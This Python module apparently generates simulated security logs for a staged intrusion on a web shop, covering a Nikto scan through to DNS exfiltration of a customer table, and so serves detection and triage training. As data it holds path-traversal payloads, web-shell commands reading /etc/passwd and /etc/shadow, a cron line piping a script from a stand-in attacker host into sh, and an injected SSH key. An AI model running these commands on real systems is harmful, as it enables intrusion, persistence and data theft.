"""A scan finds an upload form; ninety minutes later the customer database leaves by DNS."""

from base64 import b32encode
from datetime import datetime, timedelta
from itertools import product

from triage.sample import estate
from triage.sample.estate import DATABASE, WEB
from triage.sample.sensors import Sensors

ATTACKER = "203.0.113.66"
UPLOADS = "/var/www/shop/uploads"
SCANNER = "Mozilla/5.0 (compatible; Nikto/2.5.0)"
FOLDERS = ("admin", "backup", "cgi-bin", "config", "db", "dev", "old", "private", "test", "tmp", "uploads")
NAMES = (".env", ".git/HEAD", "config", "dump", "index", "info", "login", "setup", "shell", "upload")
ENDINGS = ("", ".php", ".bak", ".zip", ".sql", ".old")
SHELL_COMMANDS = ("id", "uname%20-a", "cat%20/etc/passwd", "cat%20../config/database.php")

SCAN = (2002677, 1, "ET SCAN Nikto Web App Scan in Progress")
REVERSE_SHELL = (9000101, 1, "LOCAL Interactive shell prompt sent to an outside address")
LONG_QUERY = (9000102, 2, "LOCAL DNS query with a long encoded label")


def play(sensors: Sensors, start: datetime) -> None:
    _scan(sensors, start)
    _web_shell(sensors, start + timedelta(minutes=18))
    _become_root(sensors, start + timedelta(minutes=34))
    _persist(sensors, start + timedelta(minutes=41))
    _move_to_database(sensors, start + timedelta(minutes=63))
    _exfiltrate(sensors, start + timedelta(minutes=88))


def _scan(sensors: Sensors, start: datetime) -> None:
    for count, (folder, name, ending) in enumerate(product(FOLDERS, NAMES, ENDINGS), 1):
        time, url = start + timedelta(seconds=count * 0.14), f"/{folder}/{name}{ending}"
        rule = estate.WEB_400 if count % 14 else estate.WEB_MANY_400
        sensors.request(time, rule, ATTACKER, url, 404, SCANNER)
        if count % 60 == 1:
            http = {"url": url, "http_method": "GET", "http_user_agent": SCANNER, "status": 404}
            sensors.suricata(time, SCAN, ATTACKER, (WEB.ip, 80), "T1595.002", http=http)
    for depth in range(2, 7):
        url = f"/download.php?file={'../' * depth}etc/passwd"
        sensors.request(
            start + timedelta(seconds=100 + depth), estate.WEB_ATTACK, ATTACKER, url, 403, SCANNER
        )


def _web_shell(sensors: Sensors, start: datetime) -> None:
    sensors.request(start, estate.WEB_500, ATTACKER, "/account/avatar.php", 500, "python-requests/2.32")
    sensors.file(start + timedelta(seconds=40), WEB, estate.FILE_ADDED, f"{UPLOADS}/avatar_7731.php")
    for count, command in enumerate(SHELL_COMMANDS, 1):
        time, url = start + timedelta(seconds=60 + 45 * count), f"/uploads/avatar_7731.php?cmd={command}"
        sensors.request(time, estate.WEB_ATTACK_WORKED, ATTACKER, url, 200, "curl/8.5.0")
    time, prompt = start + timedelta(minutes=9), f"www-data@{WEB.name}:{UPLOADS}$ "
    sensors.suricata(time, REVERSE_SHELL, WEB.ip, (ATTACKER, 4444), "T1059.004", payload_printable=prompt)


def _become_root(sensors: Sensors, start: datetime) -> None:
    sensors.syslog(
        start, WEB, estate.SU, "su", "(to deploy) www-data on pts/2", srcuser="www-data", dstuser="deploy"
    )
    sensors.sudo(start + timedelta(seconds=25), WEB, "deploy", "list", UPLOADS)
    sensors.sudo(start + timedelta(seconds=70), WEB, "deploy", "/usr/bin/cat /etc/shadow", UPLOADS)


def _persist(sensors: Sensors, start: datetime) -> None:
    job = f"*/10 * * * * curl -s http://{ATTACKER}/u.sh | sh"
    sensors.sudo(start, WEB, "deploy", f"/usr/bin/sh -c echo '{job}' | crontab -", UPLOADS)
    sensors.syslog(
        start + timedelta(seconds=1), WEB, estate.CRONTAB, "crontab", "(root) REPLACE (root)", dstuser="root"
    )
    key = "> ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIExampleKeyOfTheSampleIntrusion"
    sensors.file(start + timedelta(minutes=2), WEB, estate.FILE_CHANGED, "/root/.ssh/authorized_keys", key)


def _move_to_database(sensors: Sensors, start: datetime) -> None:
    for attempt in range(3):
        line = f"Failed password for root from {WEB.ip} port {sensors.port()} ssh2"
        time = start + timedelta(seconds=12 * attempt)
        sensors.syslog(time, DATABASE, estate.SSH_FAILED, "sshd", line, srcip=WEB.ip, dstuser="root")
    sensors.ssh_login(start + timedelta(minutes=2), DATABASE, "deploy", WEB.ip, "password")
    dump = "/usr/bin/pg_dump --table customers --file /dev/shm/.c.sql shop"
    sensors.sudo(start + timedelta(minutes=5), DATABASE, "deploy", dump)


def _exfiltrate(sensors: Sensors, start: datetime) -> None:
    for count in range(420):
        label = b32encode(sensors.random.randbytes(35)).decode().lower()
        dns = {"query": [{"type": "query", "rrname": f"{label}.{count}.sync.example.net", "rrtype": "TXT"}]}
        time = start + timedelta(seconds=count * 3.1)
        sensors.suricata(time, LONG_QUERY, DATABASE.ip, (ATTACKER, 53), "T1048.003", dns=dns)
